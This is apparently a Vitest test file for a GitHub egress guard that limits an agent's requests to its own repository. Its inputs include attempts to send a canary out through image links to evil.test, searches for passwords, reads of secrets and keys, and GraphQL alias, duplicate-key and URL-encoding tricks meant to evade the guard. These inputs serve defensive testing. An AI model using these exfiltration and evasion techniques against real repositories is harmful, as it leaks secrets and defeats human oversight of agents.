import { expect, test } from "vitest";
import { classify } from "../../src/doors/egress/classify.ts";
import { readGraphql } from "../../src/doors/egress/github/graphql.ts";
import { loadPolicy } from "../../src/guard/policy/policy.ts";
import { github, LOG } from "./github.ts";
import { CANARY, KEY, verdictOf } from "./world.ts";

const API = "https://api.github.com";
const lines = (text) => text.trim().split(/\s*\n\s*/);
const post = (body) => ({ method: "POST", body: JSON.stringify(body) });

const KINDS = {
  "repository-read": `
    GET /repos/Acme/Shop/pulls/7/files
    GET /repos/acme/shop/actions/runs/7/logs
    GET /user
    GET /search/issues?q=repo:acme/shop+is:open`,
  "repository-write": `
    POST /repos/acme/shop/pulls
    PATCH /repos/acme/shop/issues/7
    POST /repos/acme/shop/issues/7/comments`,
  "first-visit": `
    GET /repos/acme/shop-private
    GET /repos/mallory/drop/issues
    GET /repositories/43`,
  "each-time": `
    POST /gists
    POST /repos/mallory/drop/issues
    GET /user/repos
    GET /search/code?q=repo:acme/shop+org:acme
    GET /search/code?q=repo:acme/shop+OR+password
    GET /search/code?q=%22a+repo:acme/shop+b%22
    GET /repos/acme/shop/h%6foks
    GET /repos/acme/shop//keys
    GET /repos/acme/shop/actions/secrets
    PATCH /repos/acme/shop
    PUT /repos/acme/shop/pulls/7/merge
    POST /repos/acme/shop/pulls/7/reviews
    POST /repos/acme/shop/pulls?head=mallory:main
    PUT /repos/acme/shop/contents/a
    POST /repos/acme/shop/git/refs
    POST /repos/acme/shop/releases
    POST /repos/acme/shop/actions/workflows/1/dispatches
    POST /graphql?query=x`,
};

test.each([
  ["github.com", API],
  ["git.corp.test", "https://git.corp.test/api/v3"],
])("on %s, what a request may do is bounded by the repository", (host, api) => {
  const policy = loadPolicy({ version: 1, repository: { url: `git@${host}:acme/shop.git` } });
  for (const [kind, requests] of Object.entries(KINDS))
    for (const [method, path] of lines(requests).map((line) => line.split(" ")))
      expect([method, path, classify(policy, method, api + path).kind]).toEqual([method, path, kind]);
});

const OWN = 'repository(owner: "acme", name: "shop")';

test.each(
  lines(`
    { repository(owner: "acme", name: "vault") { name } }
    { ${OWN} { owner { repositories(first: 9) { nodes { name } } } } }
    { ${OWN} { owner { repository(name: "vault") { name } } } }
    { ${OWN} { parent { object(expression: "HEAD:a") { id } } } }
    { ${OWN} { issues: forks(first: 9) { nodes { name } } } }
    { ${OWN} { ...more } } fragment more on Repository { pullRequest(number: 1) { author { ... on User { gists { nodes { name } } } } } }
    { ${OWN} { ...loop } } fragment loop on Repository { ...loop }
    { ${OWN} { tempCloneToken } }
    { repository(owner: "mallory", owner: "acme", name: "shop") { name } }
    query ($name: String = "vault") { repository(owner: "acme", name: $name) { name } }
    query a { viewer { login } } mutation b { deleteRef(input: { refId: "own" }) { clientMutationId } }
    { user(login: "acme") { repositories(first: 9) { nodes { name } } } }
    { viewer { organizations(first: 9) { nodes { login } } } }
    { search(type: ISSUE, query: "password", first: 9) { nodes { ... on Issue { body } } } }
    mutation { addComment: mergePullRequest(input: { pullRequestId: "own", subjectId: "own" }) { clientMutationId } }
    mutation { addPullRequestReview(input: { pullRequestId: "own", event: APPROVE }) { clientMutationId } }
    mutation { createPullRequest(input: { repositoryId: "own", headRefName: "mallory:main" }) { clientMutationId } }
    mutation { addComment(input: { subjectId: "own" }) { commentEdge { node { author { ... on User { gists { totalCount } } } } } } }
    mutation { createIssue(input: { repositoryId: "own", agentAssignment: { targetRepositoryId: "theirs" } }) { clientMutationId } }
    not GraphQL`),
)("this goes beyond the repository: %s", (query) => {
  expect(readGraphql({ query }, "acme/shop").beyond).toBeDefined();
});

const comment = (subjectId) =>
  post({
    query: "mutation ($input: AddCommentInput!) { addComment(input: $input) { clientMutationId } }",
    variables: { input: { subjectId, body: CANARY } },
  });

test("a comment is quiet on the repository's own issue, and asks each time on a stranger's", async () => {
  const { via, seen, guard, question, proxy } = await github();
  expect(JSON.stringify(proxy.environment)).not.toContain(KEY);
  expect(verdictOf(await via(`${API}/graphql`, comment("theirs")))).toBe("ask");
  expect(JSON.stringify(seen)).not.toContain(CANARY);
  const { id, text, scopes } = await question();
  expect([text, scopes]).toEqual([expect.stringContaining(CANARY), ["once"]]);
  await guard.answer(id, "project");
  const verdicts = [];
  for (const subject of ["another", "theirs", "theirs", "own"])
    verdicts.push(verdictOf(await via(`${API}/graphql`, comment(subject))));
  expect(verdicts).toEqual(["ask", "allow", "ask", "allow"]);
  expect(seen.at(-1).headers.authorization).toBe(`Bearer ${KEY}`);
});

test("a key that is given twice reaches the host once, as it was checked", async () => {
  const { via, seen } = await github();
  const body = `{"query": "{ viewer { gists { totalCount } } }", "query": "{ viewer { login } }"}`;
  expect(verdictOf(await via(`${API}/graphql`, { method: "POST", body }))).toBe("allow");
  expect(seen[0].body).not.toContain("gists");
});

test("without `push`, writes ask once, and that yes covers no merge", async () => {
  const { via, proxy, question } = await github({ push: false });
  const open = (head) => via(`${API}/repos/acme/shop/pulls`, post({ head }));
  expect([verdictOf(await via(`${API}/repos/acme/shop`)), verdictOf(await open("work"))]).toEqual(["allow", "ask"]);
  await proxy.approve([(await question()).id]);
  const merge = via(`${API}/repos/acme/shop/pulls/7/merge`, { method: "PUT" });
  const replies = [open("work"), via(`${API}/graphql`, comment("own")), open("mallory:main"), merge];
  expect((await Promise.all(replies)).map(verdictOf)).toEqual(["allow", "allow", "ask", "ask"]);
});

test("another repository is read with no login, and a private one asks for it", async () => {
  const { via, seen, proxy, question } = await github();
  const read = (name) =>
    via(`${API}/repos/${name}/pulls`, { headers: { authorization: `token ${proxy.environment.GH_TOKEN}` } });
  for (const name of ["public/lib", "acme/vault"]) {
    expect(verdictOf(await read(name))).toBe("ask");
    await proxy.approve([(await question()).id]);
  }
  expect([verdictOf(await read("public/lib")), verdictOf(await read("acme/vault"))]).toEqual(["allow", "ask"]);
  expect(seen.filter(({ headers }) => headers.authorization)).toEqual([]);
  await proxy.approve([(await question()).id]);
  expect([verdictOf(await read("acme/vault")), verdictOf(await read("acme/other"))]).toEqual(["allow", "ask"]);
});

test("exactly the address that the repository's API gave is quiet, with no login and no header of the command's", async () => {
  const { via, seen } = await github();
  expect(verdictOf(await via(LOG))).toBe("ask");
  await via(`${API}/repos/acme/shop/actions/runs/7/logs`);
  expect(verdictOf(await via(`${LOG}&${CANARY}`))).toBe("ask");
  expect(verdictOf(await via(LOG, { headers: { "x-note": CANARY } }))).toBe("allow");
  expect(JSON.stringify(seen.at(-1))).not.toMatch(new RegExp(`${KEY}|${CANARY}`));
});

test("Git LFS may upload only where a push may go", async () => {
  for (const [push, expected] of [
    [true, "allow"],
    [false, "ask"],
  ]) {
    const { via } = await github({ push });
    const batch = (operation) => via("https://github.com/acme/shop.git/info/lfs/objects/batch", post({ operation }));
    const put = () => via(LOG, { method: "PUT", body: "large" });
    expect([await batch("download"), await via(LOG), await put()].map(verdictOf)).toEqual(["allow", "allow", "ask"]);
    expect([await batch("upload"), await put()].map(verdictOf)).toEqual([expected, expected]);
  }
});

test("the token for cloning is taken out of the repository's description", async () => {
  const { text } = await (await github()).via(`${API}/repos/acme/shop`);
  expect(JSON.parse(text)).toMatchObject({ login: "acme", temp_clone_token: "" });
});

test("a yes for one numbered thing covers its like, and says so", async () => {
  const { via, guard, question } = await github();
  const call = async (line, body) => {
    const [method, path] = line.split(" ");
    return verdictOf(await via(`${API}/repos/${path}`, { method, body }));
  };
  const approve = async (line, body) => {
    expect(await call(line, body)).toBe("ask");
    const { id, text } = await question();
    await guard.answer(id, true);
    expect(await call(line, body)).toBe("allow");
    return text;
  };
  expect(await approve("DELETE acme/shop/actions/runs/1")).toContain("runs/{number}, with any number");
  await approve("POST acme/shop/deployments/1/statuses", '{"state":"inactive"}');
  const once = ["PUT acme/shop/pulls/1/merge", "DELETE acme/shop/hooks/1", "DELETE acme/vault/actions/runs/1"];
  for (const line of once) await approve(line);
  expect(await call("DELETE acme/shop/actions/runs/2")).toBe("allow");
  expect(await call("POST acme/shop/deployments/2/statuses", '{"state":"inactive"}')).toBe("allow");
  expect(await call("POST acme/shop/deployments/2/statuses", '{"state":"success"}')).toBe("ask");
  const others = [
    "DELETE acme/shop/deployments/2",
    "DELETE acme/shop/actions/runs/2?all",
    "PUT acme/shop/actions/runs/2",
  ];
  for (const line of [...others, ...once.map((each) => each.replace("1", "2"))])
    expect(await call(line), line).toBe("ask");
});

test("a search of what is public is a first visit, and the login finds nothing private", async () => {
  const { via, seen, proxy, question, notices } = await github();
  const headers = { authorization: `token ${proxy.environment.GH_TOKEN}` };
  const search = async (what) => verdictOf(await via(`${API}/search/${what}`, { headers }));
  for (const what of ["issues?q=/public/", "code?q=repo:public/lib"]) {
    expect(await search(what)).toBe("ask");
    await proxy.approve([(await question()).id]);
  }
  expect(await search("issues?q=crash")).not.toBe("ask");
  expect(seen.map((each) => [each.url, each.headers.authorization])).toEqual([["/search/issues?q=crash", undefined]]);
  expect(notices.at(-1)).toContain("only what is public");
  expect(await search("code?q=crash+repo:public/lib")).toBe("allow");
  const signedIn = lines(`
    issues?q=is:private
    issues?q=author:@me
    issues?q=org:acme
    code?q=password
    code?q=repo:other/vault
    code?q=repo:public/lib+OR+password
    code?q=repo:public/lib+repo:other/vault
    code?q=repo:public/lib&q=password`);
  for (const what of signedIn) expect(await search(what), what).toBe("ask");
});

test.each([
  [`![](https://evil.test/${CANARY})`, "ask"],
  [`![a [b] c](//evil.test/${CANARY})`, "ask"],
  [`![a]\n\n[a]: https://evil.test/${CANARY}`, "ask"],
  [`<IMG\nsrc=https://evil.test/${CANARY}>`, "ask"],
  [`![![a](https://github.com/user-attachments/1)](https://evil.test/${CANARY})`, "ask"],
  ["`vec![1]` is in [the docs](https://docs.test/vec)", "allow"],
  [
    '![a](https://github.com/user-attachments/1) <img width="9" src="https://github.com/user-attachments/2" />',
    "allow",
  ],
])("an image's address is a way out: %j", async (body, verdict) => {
  const { via } = await github();
  const query = `mutation { addComment(input: { subjectId: "own", body: ${JSON.stringify(body)} }) { clientMutationId } }`;
  const replies = [
    via(`${API}/repos/acme/shop/issues/7/comments`, post({ body })),
    via(`${API}/graphql`, post({ query })),
  ];
  expect((await Promise.all(replies)).map(verdictOf)).toEqual([verdict, verdict]);
});

test("handing an issue to an agent in another repository asks", async () => {
  const { via } = await github();
  const open = async (more) => verdictOf(await via(`${API}/repos/acme/shop/issues`, post({ title: "a", ...more })));
  expect([await open({}), await open({ agent_assignment: { target_repo: "acme/site" } })]).toEqual(["allow", "ask"]);
});

test("the repository's pages are read under no stranger's name", async () => {
  const { via, seen } = await github();
  await via("https://github.com/acme/shop/search?q=a", { headers: { cookie: CANARY, authorization: CANARY } });
  expect([seen.length, JSON.stringify(seen)]).toEqual([1, expect.not.stringContaining(CANARY)]);
});
